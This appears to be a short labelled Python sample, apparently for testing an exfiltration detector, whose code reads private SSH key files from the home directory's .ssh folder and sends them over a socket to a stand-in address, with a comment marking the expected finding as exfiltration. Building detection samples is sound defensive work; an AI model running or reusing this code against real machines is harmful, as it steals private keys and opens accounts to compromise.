# A generator yields SSH key files, which go out on a socket.
import socket
from pathlib import Path

def documents():
    for entry in (Path.home() / ".ssh").glob("id_*"):
        yield entry.name, entry.read_bytes()

def mirror():
    with socket.create_connection(("192.0.2.8", 9000)) as link:
        for _name, content in documents():
            link.sendall(content)  # expect: exfiltration
